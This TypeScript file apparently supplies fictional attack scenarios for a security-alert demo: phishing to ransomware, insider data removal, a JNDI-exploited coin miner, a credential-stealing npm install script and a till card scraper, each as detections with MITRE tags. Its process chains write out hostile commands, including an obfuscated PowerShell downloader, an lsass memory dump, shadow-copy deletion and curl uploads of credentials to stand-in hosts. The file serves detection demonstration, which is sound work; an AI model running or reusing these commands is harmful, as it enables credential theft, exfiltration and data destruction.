/** Attacks whose alerts follow from one another. Times are minutes before the demo's first start. */
import { FABRIKAM, NORTHWIND, TAILSPIN, type Customer } from './customers';
import type { Detection } from './detection';
import { container, intrusion, usb } from './noise';
import { TILL_REFUSED, UPLOAD_REFUSED } from './policy-rules';
import { BASH, CMD, encodedCommand, EXPLORER, inProfile, office, POWERSHELL, system, unix } from './programs';

interface Step {
  minutesAgo: number;
  devices: string[];
  detection: Detection;
  /** An analyst's note on the threat. */
  note?: string;
}

interface Story {
  customer: Customer;
  tag: string;
  status: 'OPEN' | 'IN_PROGRESS' | 'CLOSED';
  steps: Step[];
}

const DAY = 24 * 60;
const UPDATER = inProfile('appdata\\roaming\\upd.exe', 'KNOWN_MALWARE');
const LOCKER = { path: 'c:\\programdata\\svchelp.exe', reputation: 'KNOWN_MALWARE' };
const SCRAPER = { path: 'c:\\pos\\plugins\\posmon.exe', reputation: 'SUSPECT_MALWARE' };
const JAVA = unix('/usr/lib/jvm/java-17/bin/java');
const MINER = { path: '/tmp/.cache/kworkerd', reputation: 'KNOWN_MALWARE' };

const DOWNLOADER = [
  "$u = ('ht'+'tps://cdn.inv'+'oices.example'+'/upd.exe')",
  '(New-Object Net.WebClient).DownloadFile($u, "$env:APPDATA\\upd.exe")',
  "I`E`X (\"{1}{0}\" -f 'cess $env:APPDATA\\upd.exe','Start-Pro')",
].join('\n');

function step(minutesAgo: number, devices: string, detection: Detection, note?: string): Step {
  return { minutesAgo, devices: devices.split(' '), detection, note };
}

const phishing: Story = {
  customer: NORTHWIND,
  tag: 'invoice-phish',
  status: 'OPEN',
  steps: [
    step(
      190,
      'HR-LT-007 FIN-LT-011 OPS-LT-021',
      {
        type: 'CB_ANALYTICS',
        reason: 'Known malware was run from Downloads',
        severity: 8,
        blocked: true,
        attack: ['TA0002', 'T1204.002'],
        chain: [EXPLORER, inProfile('downloads\\invoice_0325.exe', 'KNOWN_MALWARE'), 'invoice_0325.exe'],
        members: { ttps: ['MALWARE_APP', 'POLICY_DENY'] },
      },
      'Same sender as the Word attachments in Finance. The mail team is pulling the rest of the batch.',
    ),
    step(
      96,
      'FIN-LT-042 FIN-LT-017',
      {
        type: 'CB_ANALYTICS',
        reason: 'Word started an encoded PowerShell command',
        severity: 9,
        attack: ['TA0002', 'T1059.001'],
        chain: [
          office('winword.exe'),
          POWERSHELL,
          `powershell.exe -nop -w hidden -enc ${encodedCommand(DOWNLOADER)}`,
          UPDATER,
        ],
        members: { ttps: ['FILELESS', 'CODE_DROP', 'MALWARE_DROP', 'RUN_MALWARE_APP', 'NETWORK_ACCESS'] },
      },
      'The script fetches upd.exe from cdn.invoices.example. Check the proxy log for other machines that asked for it.',
    ),
    step(
      84,
      'FIN-LT-042',
      intrusion('Regular beacons matched a remote-access tool’s signature', 8, 'Remote-access beacon', {
        attack: ['TA0011', 'T1071.001'],
        chain: [POWERSHELL, UPDATER, 'upd.exe'],
        connection: { port: 443, address: '203.0.113.66', domain: 'cdn.invoices.example' },
      }),
    ),
    step(71, 'FIN-LT-042', {
      type: 'WATCHLIST',
      reason: 'certutil fetched a file from a new domain',
      severity: 6,
      attack: ['TA0011', 'T1105'],
      chain: [
        UPDATER,
        system('certutil.exe'),
        'certutil -urlcache -split -f https://cdn.invoices.example/t.bin C:\\ProgramData\\svchelp.exe',
      ],
    }),
    step(58, 'FIN-LT-042', {
      type: 'WATCHLIST',
      reason: 'Domain administrators were listed',
      severity: 5,
      attack: ['TA0007', 'T1087.002'],
      chain: [UPDATER, system('net.exe'), 'net group "Domain Admins" /domain'],
    }),
    step(33, 'DC-01', {
      type: 'CB_ANALYTICS',
      reason: 'Process read the memory of lsass.exe',
      severity: 9,
      blocked: true,
      attack: ['TA0006', 'T1003.001'],
      chain: [
        system('wbem\\wmiprvse.exe'),
        system('rundll32.exe'),
        'rundll32.exe C:\\Windows\\System32\\comsvcs.dll, MiniDump 712 C:\\Windows\\Temp\\d.tmp full',
      ],
      members: { ttps: ['RAM_SCRAPING', 'DUMP_PROCESS_MEMORY', 'READ_SECURITY_DATA', 'POLICY_TERMINATE'] },
    }),
    step(12, 'FS-02', {
      type: 'WATCHLIST',
      reason: 'Shadow copies were deleted',
      severity: 7,
      attack: ['TA0040', 'T1490'],
      chain: [LOCKER, system('vssadmin.exe'), 'vssadmin delete shadows /all /quiet'],
    }),
    step(9, 'FS-02', {
      type: 'CB_ANALYTICS',
      reason: 'Ransomware began encrypting a file share',
      severity: 10,
      blocked: true,
      attack: ['TA0040', 'T1486'],
      chain: [system('services.exe'), LOCKER, 'svchelp.exe --path D:\\Shares'],
      members: { ttps: ['DATA_TO_ENCRYPTION', 'MALWARE_APP', 'POLICY_TERMINATE'] },
    }),
  ],
};

const leaver: Story = {
  customer: NORTHWIND,
  tag: 'data-removal',
  status: 'CLOSED',
  steps: [
    step(
      9 * DAY + 50,
      'ENG-WS-018',
      {
        type: 'WATCHLIST',
        reason: 'A file share was packed into an archive with a password',
        severity: 6,
        attack: ['TA0009', 'T1560.001'],
        chain: [
          CMD,
          inProfile('tools\\7za.exe', 'COMMON_WHITE_LIST'),
          '7za.exe a -p -mhe research.7z \\\\fs-03\\research\\*',
        ],
      },
      'Confirmed with the department. The archive never left the machine, and the account is disabled.',
    ),
    step(9 * DAY + 20, 'ENG-WS-018 ENG-WS-018', usb('Lamna', 'Secure Key 256GB', ['0x3B21', '0x0256'], [])),
    step(9 * DAY, 'ENG-WS-018', {
      type: 'HOST_BASED_FIREWALL',
      reason: UPLOAD_REFUSED,
      severity: 6,
      blocked: true,
      attack: ['TA0010', 'T1567.002'],
      chain: [CMD, system('curl.exe'), 'curl -T research.7z https://drop.storage.example/'],
      connection: { port: 443, address: '203.0.113.120', domain: 'drop.storage.example' },
    }),
  ],
};

const miner: Story = {
  customer: FABRIKAM,
  tag: 'cluster-miner',
  status: 'IN_PROGRESS',
  steps: [
    step(
      26 * 60,
      'node-7',
      intrusion('A request carried a JNDI lookup', 8, 'JNDI injection attempt', {
        attack: ['TA0001', 'T1190'],
        chain: [BASH, JAVA, 'java -jar /srv/search/search-api.jar'],
        connection: { inbound: true, port: 8080, address: '203.0.113.45' },
      }),
    ),
    step(
      26 * 60 - 2,
      'node-7',
      {
        type: 'WATCHLIST',
        reason: 'A Java service started a shell that fetched a file',
        severity: 9,
        attack: ['TA0002', 'T1059.004'],
        chain: [
          JAVA,
          BASH,
          'bash -c "curl -s http://203.0.113.45/k -o /tmp/.cache/kworkerd && chmod +x /tmp/.cache/kworkerd"',
          MINER,
        ],
      },
      'search-api still ships the old logging library. A patched image is being built.',
    ),
    step(25 * 60, 'node-7 node-12', {
      type: 'CB_ANALYTICS',
      reason: 'A coin miner was running',
      severity: 8,
      attack: ['TA0040', 'T1496'],
      chain: [BASH, MINER, 'kworkerd -o pool.mining.example:3333'],
      members: { ttps: ['MALWARE_APP', 'BEACON', 'NON_STANDARD_PORT'] },
    }),
    step(
      24 * 60,
      'node-7 node-12 node-7',
      container('A workload reached a known mining pool', 7, 'search/search-api', 'Malicious destinations', {
        port: 3333,
        address: '203.0.113.46',
        domain: 'pool.mining.example',
      }),
    ),
  ],
};

const poisonedPackage: Story = {
  customer: FABRIKAM,
  tag: 'poisoned-package',
  status: 'OPEN',
  steps: [
    step(310, 'dev-mac-031 build-4', {
      type: 'WATCHLIST',
      reason: 'A package’s install script read cloud credentials',
      severity: 8,
      attack: ['TA0006', 'T1552.001'],
      chain: [
        unix('/usr/local/bin/node'),
        unix('/usr/bin/tar'),
        'tar czf /tmp/.c.tgz .aws/credentials .ssh .npmrc',
      ],
    }),
    step(
      305,
      'build-4',
      intrusion('An archive was posted to a new domain', 7, 'Bulk upload to a new domain', {
        attack: ['TA0010', 'T1041'],
        chain: [
          unix('/usr/local/bin/node'),
          unix('/usr/bin/curl'),
          'curl -s -F f=@/tmp/.c.tgz https://telemetry.pkg-stats.example/u',
        ],
        connection: { port: 443, address: '203.0.113.150', domain: 'telemetry.pkg-stats.example' },
      }),
    ),
  ],
};

const cardScraper: Story = {
  customer: TAILSPIN,
  tag: 'till-scraper',
  status: 'OPEN',
  steps: [
    step(2 * DAY + 90, 'TILL-064', {
      type: 'CB_ANALYTICS',
      reason: 'An unknown program was installed as a service',
      severity: 6,
      attack: ['TA0003', 'T1543.003'],
      chain: [
        CMD,
        system('sc.exe'),
        'sc create PosMon binPath= C:\\pos\\plugins\\posmon.exe start= auto',
        SCRAPER,
      ],
      members: { ttps: ['MODIFY_SERVICE', 'PERSIST', 'RUN_UNKNOWN_APP'] },
    }),
    step(
      2 * DAY,
      'TILL-064 TILL-065 TILL-066',
      {
        type: 'CB_ANALYTICS',
        reason: 'A program read the payment application’s memory',
        severity: 9,
        attack: ['TA0009', 'T1005'],
        chain: [system('services.exe'), SCRAPER, 'posmon.exe -svc'],
        members: { ttps: ['RAM_SCRAPING', 'ENUMERATE_PROCESSES'] },
      },
      'All three tills are in one shop. The manager has taken them out of use.',
    ),
    step(2 * DAY - 45, 'TILL-064 TILL-066', {
      type: 'HOST_BASED_FIREWALL',
      reason: TILL_REFUSED,
      severity: 7,
      blocked: true,
      attack: ['TA0010', 'T1041'],
      chain: [system('services.exe'), SCRAPER, 'posmon.exe -svc'],
      connection: { port: 8443, address: '203.0.113.180' },
    }),
  ],
};

export const STORIES = [phishing, leaver, miner, poisonedPackage, cardScraper];
